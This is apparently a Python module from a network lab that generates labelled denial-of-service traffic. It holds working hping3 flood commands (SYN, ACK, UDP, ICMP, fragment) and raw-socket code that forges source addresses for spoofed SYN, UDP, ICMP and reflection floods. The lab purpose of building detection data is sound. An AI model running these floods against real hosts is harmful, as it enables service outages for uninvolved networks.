"""Packet floods: from one host with hping3, and from a crowd with a script."""

import socket
import struct
from collections.abc import Callable

from flowjury.lab.scripted_sessions import DNS_TXT, dns_message
from flowjury.lab.task import AttackTask
from flowjury.packets.layout import ACK, SYN

ECHO, ECHO_REPLY = b"\x08\0", b"\0\0"  # ICMP's type and code

_FIVE_WORDS = 0x50  # the length of a TCP header, in its place
_PACKET_INFO = 8  # IP_PKTINFO
_TCP_PORTS = (80, 80, 443, 22, 8080, 25565)
_REFLECTORS = {19: 1000, 53: 0, 123: 440, 161: 1300, 389: 2900, 1900: 320, 3702: 900, 11211: 1400}


def _volume(task: AttackTask) -> tuple[float, int]:
    """Packets a second, and in all."""
    return task.rate(slow=(40, 150), fast=(400, 4000)), task.rng.size(900, 4000)


def _hping(task: AttackTask, label: str, protocol: str, options: str) -> None:
    """An infected client floods a host outside as often as one inside."""
    rate, count = _volume(task)
    outward = task.host.inside and task.rng.chance(0.5)
    target = (task.actor.remote if outward else task.actor.victim).address
    with task.marked(label, (task.host.address, target), protocol, f"{options}, {rate:.0f}/s"):
        gap = f"u{1e6 / rate:.0f}" if rate > 1 else f"{1 / rate:.0f}"
        limit = count / rate + 2  # hping3 waits for as many answers as it sent packets
        task.run(
            f"timeout --foreground {limit:.1f} hping3 -nq {options} -i {gap} -c {count} {target}",
            fine=(0, 1, 124),
        )


def _source_port(task: AttackTask) -> str:
    return f"-s {task.rng.port()}" + task.rng.maybe(0.3, " -k")


def syn_flood(task: AttackTask) -> None:
    """SYNs at one port."""
    rng = task.rng
    shape = f"-w {rng.choice((512, 8192, 64240))} -d {rng.choice((0, 0, 0, 120))}"
    port = rng.choice(_TCP_PORTS)
    _hping(task, "syn_flood", "tcp", f"-S -p {port} {shape} {_source_port(task)}")


def ack_flood(task: AttackTask) -> None:
    """ACKs or resets that belong to no connection."""
    flags, port = task.rng.choice(("-A", "-A", "-R", "-F -A")), task.rng.choice(_TCP_PORTS)
    _hping(task, "syn_flood", "tcp", f"{flags} -p {port} -s {task.rng.port()}")


def udp_flood(task: AttackTask) -> None:
    """Datagrams at one port, or at port after port."""
    rng = task.rng
    port = rng.choice((80, 443, rng.port(), rng.port(), f"++{rng.randint(1024, 50000)}"))
    size = rng.choice((0, rng.size(8, 1400), rng.randint(500, 1400)))
    _hping(task, "udp_flood", "udp", f"-2 -p {port} -d {size} {_source_port(task)}")


def icmp_flood(task: AttackTask) -> None:
    """Echo requests."""
    size = task.rng.choice((0, 56, task.rng.size(8, 1400)))
    _hping(task, "icmp_flood", "icmp", f"-1 -d {size}")


def fragment_flood(task: AttackTask) -> None:
    """Datagrams or echo requests that are too large for one packet."""
    size = task.rng.randint(1600, 4000)
    if task.rng.chance(0.6):
        _hping(task, "udp_flood", "udp", f"-2 -p {task.rng.port()} -d {size} {_source_port(task)}")
    else:
        _hping(task, "icmp_flood", "icmp", f"-1 -d {size}")


def checksum(data: bytes) -> bytes:
    """The Internet checksum of RFC 1071, with that document's example.

    >>> checksum(bytes.fromhex("0001f203f4f5f6f7")).hex()
    '220d'
    """
    return (-int.from_bytes(data + bytes(len(data) % 2)) % 0xFFFF).to_bytes(2)


def _segment(task: AttackTask, source: str, ports: tuple[int, int], flags: int) -> bytes:
    rng = task.rng
    numbers = rng.getrandbits(32), rng.getrandbits(32) if flags & ACK else 0
    head = struct.pack("!HHIIBBH", *ports, *numbers, _FIVE_WORDS, flags, rng.choice((1024, 65535)))
    ends = socket.inet_aton(source) + socket.inet_aton(task.actor.victim.address)
    return head + checksum(ends + struct.pack("!HH", socket.IPPROTO_TCP, 20) + head) + bytes(2)


def _datagram(ports: tuple[int, int], payload: bytes) -> bytes:
    return struct.pack("!4H", *ports, 8 + len(payload), 0) + payload


def _from_crowd(
    task: AttackTask, label: str, protocol: str, size: int, packet: Callable[[str], bytes]
) -> None:
    """Send from addresses of the attacker's own block. The kernel would refuse any other."""
    rate, count = _volume(task)
    sources, victim = task.actor.crowd(task.rng, size), task.actor.victim.address
    route, note = (task.actor.remote.blocks[0], victim), f"{size} sources, {rate:.0f}/s"
    number = getattr(socket, f"IPPROTO_{protocol.upper()}")
    with (
        task.marked(label, route, protocol, note),
        socket.socket(socket.AF_INET, socket.SOCK_RAW, number) as raw,
    ):
        for sent in task.every(1 / rate):
            source = task.rng.choice(sources)
            origin = struct.pack("i4s4x", 0, socket.inet_aton(source))
            options = [(socket.IPPROTO_IP, _PACKET_INFO, origin)]
            raw.sendmsg([packet(source)], options, 0, (victim, 0))
            if sent == count:
                return


def syn_ddos(task: AttackTask) -> None:
    """SYNs from up to thousands of forged addresses."""
    rng, port = task.rng, task.rng.choice(_TCP_PORTS)

    def packet(source: str) -> bytes:
        return _segment(task, source, (rng.port(), port), SYN)

    _from_crowd(task, "syn_flood", "tcp", rng.size(50, 8000), packet)


def udp_ddos(task: AttackTask) -> None:
    """Datagrams from many addresses."""
    rng = task.rng
    port = rng.choice((0, 80, rng.port(), rng.port()))
    size = rng.choice((0, rng.size(4, 1400)))

    def packet(source: str) -> bytes:
        return _datagram((rng.port(), port or rng.port()), bytes(size or rng.randint(1, 1400)))

    _from_crowd(task, "udp_flood", "udp", rng.size(20, 5000), packet)


def icmp_ddos(task: AttackTask) -> None:
    """Echo requests from many addresses."""
    size = task.rng.size(8, 1400)

    def packet(source: str) -> bytes:
        rest = task.rng.randbytes(4) + bytes(size)
        return ECHO + checksum(ECHO + rest) + rest

    _from_crowd(task, "icmp_flood", "icmp", task.rng.size(20, 3000), packet)


def reflection(task: AttackTask) -> None:
    """Answers that the victim never asked for: DNS, NTP, SSDP, SNMP, CLDAP, memcached and more."""
    rng = task.rng
    service, port = rng.choice((53, 53, 123, *_REFLECTORS)), rng.choice((0, 0, 80, rng.port()))
    records = (b"\xc8" + b"v" * 200,) * rng.randint(3, 16)

    def packet(source: str) -> bytes:
        answer = bytes(_REFLECTORS[service]) or dns_message(7, "big.example", DNS_TXT, records)
        return _datagram((service, port or rng.port()), answer)

    _from_crowd(task, "reflection_ddos", "udp", rng.size(6, 1000), packet)


def tcp_reflection(task: AttackTask) -> None:
    """SYN-ACKs from web servers that the victim never called."""
    rng = task.rng

    def packet(source: str) -> bytes:
        return _segment(task, source, (rng.choice((80, 443)), rng.port()), SYN | ACK)

    _from_crowd(task, "reflection_ddos", "tcp", rng.size(50, 3000), packet)
